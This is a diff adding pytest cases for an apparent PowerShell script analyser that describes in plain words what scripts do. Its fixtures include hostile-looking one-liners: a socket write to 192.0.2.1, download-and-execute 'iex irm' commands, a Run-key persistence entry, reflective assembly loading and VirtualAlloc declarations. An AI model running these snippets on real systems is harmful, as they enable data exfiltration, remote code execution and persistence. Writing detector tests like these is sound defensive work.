@@ -362,3 +362,109 @@ def test_a_few_bytes_are_a_patch_and_no_shellcode(size, opening):
     copied = f"{marshal}::Copy($b, 0, $p, {size}); {marshal}::GetDelegateForFunctionPointer($p, $t)"
     steps = told(f"Add-Type -Name A -MemberDefinition '{declared}'; {copied}")
     assert next(each for each in steps if "bytes" in each).startswith(opening)
+
+
+PADDING = "$a = 1\n" * 30
+ALLOC = '[DllImport("kernel32")] public static extern int VirtualAlloc();'
+
+
+@pytest.mark.parametrize(
+    ("text", "step"),
+    [
+        ("Get-ADUser -Identity bob | Select-Object Office", "Also calls Get-ADUser -Identity bob"),
+        ("(New-Object -Com WScript.Network).MapNetworkDrive('B:', 'x')", "Also calls MapNetworkDrive(B:, x)"),
+        ("$all | ? { $_ -like '*Acme*' }", "Has tests for text that fits *Acme*"),
+        (
+            "$p = New-Object Diagnostics.ProcessStartInfo; $p.UserName = 'bob'",
+            "Prepares to start a program as bob",
+        ),
+        (
+            "$c = New-Object Net.Sockets.TcpClient('192.0.2.1', 7); $c.GetStream().Write($b, 0, 1)",
+            "Sends data over a socket",
+        ),
+        (
+            "$t.DefinePInvokeMethod('GetTickCount', 'kernel32.dll')",
+            "Prepares to call the Windows API (GetTickCount)",
+        ),
+        (
+            f"Add-Type -Name A -MemberDefinition '{ALLOC}{ALLOC.replace('VirtualAlloc', 'EnumWindows')}'",
+            "Prepares to call the Windows API (EnumWindows),"
+            " with which it can have Windows run code at an address",
+        ),
+        (
+            "$p = 'RegAsm.exe'; [Reflection.Assembly]::Load([IO.File]::ReadAllBytes('a.bin'))",
+            "Has words in code that was not followed: RegAsm (which loaders often inject into)",
+        ),
+        ("Rename-Item $folder$file $folder$file.old", "Moves ${folder}… to ${folder}….old"),
+    ],
+)
+def test_a_script_with_few_steps_tells_what_else_it_has(text, step):
+    assert step in told(PADDING + text)
+
+
+@pytest.mark.parametrize(
+    "text",
+    [
+        "# $_ -like '*Acme*'",
+        "Write-Host \"x -like '*Acme*'\"",
+        "$b -match 'Acme(.+)'",
+        "Start-Sleep 1; Get-Date",
+    ],
+)
+def test_comments_quotes_and_plumbing_are_no_leftovers(text):
+    assert not [each for each in told(PADDING + text) if each.startswith(("Also calls", "Has tests"))]
+
+
+def test_items_that_may_be_added_to_an_array_are_not_joined():
+    added = "; ".join(f"if (Test-Path {each}) {{ $all += '{each}' }}" for each in ("a.txt", "b.txt"))
+    assert "a.txtb.txt" in " ".join(told(f"$all = 'x'; {added}; Remove-Item $all"))
+    steps = " ".join(told(f"$all = @(); {added}; $all += 'c.txt'; Remove-Item $all"))
+    assert "Deletes" in steps
+    assert "b.txtc.txt" not in steps
+
+
+def test_a_tool_is_named_at_its_function_with_its_parameters():
+    steps = told("function Out-EncodedCommand { param($Path) New-Object IO.Compression.DeflateStream }")
+    assert steps == [
+        "Defines but does not call Out-EncodedCommand, whose name fits the rule"
+        ' "Uses a known attack framework". It takes -Path'
+    ]
+
+
+def test_the_summary_has_what_a_run_key_starts():
+    key = "HKCU:\\Software\\Microsoft\\Windows\\CurrentVersion\\Run"
+    assert FILE in examined(f"New-Item {key}; Set-ItemProperty {key} -Name a -Value {FILE}").gist[0]
+
+
+@pytest.mark.parametrize(
+    ("text", "path"),
+    [
+        ("gi 'C:\\Data\\Tax form 2.pdf'", "C:\\Data\\Tax form 2.pdf"),
+        ('gi "HKCU:\\Software\\Shell Folders"', "HKCU:\\Software\\Shell Folders"),
+        ("iex 'C:\\Data\\v.exe one two'", FILE),
+        ("echo 'see C:\\Data for more'", "C:\\Data"),
+    ],
+)
+def test_a_quoted_path_keeps_the_spaces_in_its_last_name(text, path):
+    assert [each.value for each in examined(text).other_indicators] == [path]
+
+
+def test_a_loop_over_such_an_array_gets_its_items():
+    text = f"$all = @(); if (Test-Path a) {{ $all += 'a' }}; $all += '{URL}'; $all | % {{ irm ($_ + '?b') }}"
+    assert told(text) == [f"Fetches …?b or {URL}?b"]
+
+
+@pytest.mark.parametrize(
+    ("text", "step"),
+    [
+        (
+            f'powershell "iwr {URL} -OutFile C:\\Data\\a${{n}}Bc.txt"',
+            f"Downloads {URL} to C:\\Data\\a…Bc.txt",
+        ),
+        ('iex "irm http://${n}:8080/a"', "Fetches http://…:8080/a"),
+        ('iex "ri `"C:\\Data\\${n}Bc.txt`""', "Deletes C:\\Data\\…Bc.txt"),
+        (f'irm {URL} | Out-File "a$n.ps1"; powershell "a$n.ps1"', "Starts a….ps1"),
+    ],
+)
+def test_an_unknown_part_is_shown_and_keeps_what_follows_it(text, step):
+    assert any(each.startswith(step) for each in told(f"$n = Get-Random; {text}"))
